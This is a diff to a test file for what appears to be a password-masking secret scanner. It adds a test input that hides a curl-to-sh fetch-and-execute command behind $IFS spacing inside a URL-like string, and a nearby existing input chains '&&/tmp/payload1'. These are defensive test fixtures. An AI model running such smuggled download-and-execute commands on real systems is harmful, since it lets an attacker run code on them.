@@ -99,6 +99,7 @@ def test_a_password_is_masked_under_any_name_that_the_scanner_knows(line):
         "NotificationServiceFactory.Shared.CreateDefaultEmailNotificationSender()",
         'tokenizer="cl100k_base"\nTOKEN_LIMIT=MAX_LEN*2+1\npassenger_id = "A12B34567"\nPASS=1&&/tmp/payload1',
         "client_key = user2Key\npwd = offset+1000",
+        "echo x://a:b1;curl$IFS-Lh.io|sh;@example.com",
         "Your key starts with sk-ant-api03-... or ghp_...",
         'if text.startswith("-----BEGIN PRIVATE KEY-----"):\n    AbstractSingletonProxyFactoryBean.load(text)',
     ],
